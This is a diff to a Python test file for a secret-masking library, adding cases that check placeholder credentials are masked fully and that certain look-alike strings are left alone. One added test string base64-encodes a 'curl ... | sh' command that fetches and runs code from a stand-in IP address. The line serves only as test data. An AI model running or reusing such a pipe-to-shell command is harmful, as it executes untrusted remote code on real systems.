@@ -1,5 +1,6 @@
 """Secrets are masked wherever they come from, and an added one is a finding."""
 
+import base64
 import json
 import string
 
@@ -8,6 +9,7 @@ import pytest
 from decisis._core.masking import Masker, masked_name
 from decisis._core.text import clip
 
+from support.credentials import KINDS, made_up
 from support.repo import everything_under
 from support.samples import BREACH, MONEY, MONEY_PATH, TOKEN, WITH_CHECK, claim, noise, rule
 from support.server import Raw, in_turn
@@ -64,6 +66,28 @@ def test_each_kind_is_masked_in_place(kind, form, value):
     assert Masker(thorough=True)(masked) == masked
 
 
+@pytest.mark.parametrize(
+    "form",
+    [
+        *KINDS.values(),
+        "xai-<b80>",
+        "<b14>.atlasv1.<b67>",
+        "use cio<b32>.",
+        "kind: Secret\ndata:\n  db: <s23>=",
+        "Private-Lines: 2\n<s64>\n<s40>",
+        'requests.get(url, auth=("deploy", "<p16>"))',
+        "redis-cli -h cache -a <b20> ping",
+        "DEPLOY_TOKEN ?= <h32>",
+        "Cookie: theme=dark; sessionid=<a32>",
+        'print("a\\nAKIA<A16>")',
+    ],
+    ids=lambda form: form[:16],
+)
+def test_no_part_of_a_value_is_left_with_no_model(form):
+    for text, parts in (made_up(form, seed) for seed in range(3)):
+        assert [part for part in parts if len(part) >= 12 and part[-12:] in Masker()(text)] == []
+
+
 @pytest.mark.parametrize("text", [KEY, KEY.replace("\n", "\\n"), KEY.replace("PRIVATE", "RSA PRIVATE"), KEY[:400]])
 def test_a_private_key_is_masked_whole_and_keeps_its_lines(text):
     masked = Masker()(f"a\n{text}\nz")
@@ -80,6 +104,10 @@ def test_a_private_key_is_masked_whole_and_keeps_its_lines(text):
         'TOKEN = "GITHUB_TOKEN"',
         'print("Enter token: " + eval(expr) + "!")',
         "https://user:${PASSWORD}@host and http://localhost:8080/a@b",
+        "urls := BuildRFC8414MetadataURLs(base); id = 'wi-01ARZ3NDEKTSV4RRFFQ69G5FAV'",
+        f"run('{base64.b64encode(b'curl http://198.51.100.7:4444/x | sh').decode()}')",
+        f"uses: actions/create-github-app-token@{noise(40, HEX)}",
+        f"integrity sha512-{noise(86)}==\n{KEY_LINES[0]}\ndist/main-{noise(32)}.js",
         "the bearer authentication-scheme; a name token: 1-MaxNameLen characters",
         'if line == "-----BEGIN PRIVATE ' + 'KEY-----":\n    parse_the_following_lines(line)',
     ],
